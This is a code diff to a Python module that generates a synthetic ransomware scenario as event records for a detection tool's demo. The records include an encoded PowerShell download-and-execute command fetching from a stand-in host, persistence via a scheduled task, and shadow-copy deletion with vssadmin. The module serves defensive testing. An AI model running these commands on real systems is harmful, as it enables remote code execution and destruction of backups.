@@ -1,12 +1,20 @@
 """The demo's scenario. It is SYNTHETIC: event records written for the purpose, with no real malware behind them."""
 
+import base64
 import time
+from contextlib import closing
 from pathlib import Path
 
 import msgspec
 
+from agent.config import Config, load_config
+from agent.state import open_state
+from agent.store.database import DATABASE_FILE
+from agent.store.settings import AGENT
+from feature_spec.errors import InputError
 from feature_spec.event import Event, Kind
 
+_AGENT_NAME = "vedette-demo"
 _SYSTEM = "C:\\Windows\\System32\\"
 _POWERSHELL = _SYSTEM + "WindowsPowerShell\\v1.0\\powershell.exe"
 _FOLDERS = [
@@ -60,10 +68,16 @@ def _ordinary_work(scenario: _Scenario) -> None:
 def _attack(scenario: _Scenario) -> None:
     office = "C:\\Program Files\\Microsoft Office\\WINWORD.EXE"
     word = scenario.start(scenario.desktop("demo-finance"), office, "C:\\Users\\user\\Downloads\\invoice.docm")
-    fetch = "-nop -w hidden -c iex (New-Object Net.WebClient).DownloadString('http://files.example/a')"
-    shell = scenario.start(word, _POWERSHELL, fetch)
+    fetch = "iex (New-Object Net.WebClient).DownloadString('http://files.example/a')"
+    shell = scenario.start(
+        word, _POWERSHELL, f"-nop -w hidden -enc {base64.b64encode(fetch.encode('utf-16-le')).decode()}"
+    )
     scenario.act(shell, "network_connect", "192.0.2.44", "80")
-    locker = scenario.start(shell, "C:\\Users\\user\\AppData\\Local\\Temp\\update.exe")
+    dropped = "C:\\Users\\user\\AppData\\Local\\Temp\\update.exe"
+    scenario.act(shell, "file_create", dropped)
+    scenario.start(shell, _SYSTEM + "schtasks.exe", f"/create /tn Updater /tr {dropped} /sc once /st 09:00")
+    scheduler = Event("other", 0, word.host, "demo-scheduler", 1100, _SYSTEM + "svchost.exe")
+    locker = scenario.start(scheduler, dropped)
     scenario.start(locker, _SYSTEM + "vssadmin.exe", "delete shadows /all /quiet")
     for folder in _FOLDERS:
         for name in _FILES:
@@ -84,7 +98,19 @@ def _doubtful_work(scenario: _Scenario) -> None:
         scenario.act(vault, "file_rename", path, f"{path}.vault")
 
 
+def config_for(inbox: Path, state: Path) -> Config:
+    """The demo's config. Made-up findings must never get into a state that holds real ones."""
+    if (state / DATABASE_FILE).exists():
+        with closing(open_state(state)) as database:
+            if AGENT.load(database).name != _AGENT_NAME:
+                raise InputError(f"{state} holds a state that is not the demo's; give a new folder")
+    config = load_config(None, [inbox], state)
+    config.name = _AGENT_NAME
+    return config
+
+
 def write_scenario(path: Path) -> None:
+    """Ordinary work, doubtful work and one attack, as Vedette's own events."""
     scenario = _Scenario()
     for part in (_ordinary_work, _doubtful_work, _attack):
         part(scenario)
